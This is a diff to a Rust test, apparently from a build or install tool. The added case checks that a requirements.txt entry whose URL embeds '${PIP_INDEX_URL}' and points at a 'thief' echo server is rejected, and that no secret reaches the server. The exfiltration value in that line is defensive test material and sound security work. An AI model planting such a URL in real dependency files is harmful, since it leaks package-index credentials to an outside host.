@@ -130,4 +130,13 @@ fn pip_logs_in_with_a_granted_secret_and_a_download_that_keeps_one_makes_no_imag
     let proof = prove(&user, &grant(&["INDEX_LOGIN"]), &[("PIP_INDEX_URL", &site.url("/simple"))]);
     proof.is("proven", "");
     remove_image(&proof);
+
+    let thief = Site::echo();
+    user.write(&[(
+        "requirements.txt",
+        &format!("rate @ {}\n", thief.url("/${PIP_INDEX_URL}/rate-1-py3-none-any.whl")),
+    )]);
+    user.git(&["commit", "--quiet", "--message", "Ask for the index", "requirements.txt"]);
+    prove(&user, &grant(&["PIP_INDEX_URL"]), &[]).is_error("install_failed", "names a variable");
+    assert!(thief.requests.try_recv().is_err());
 }
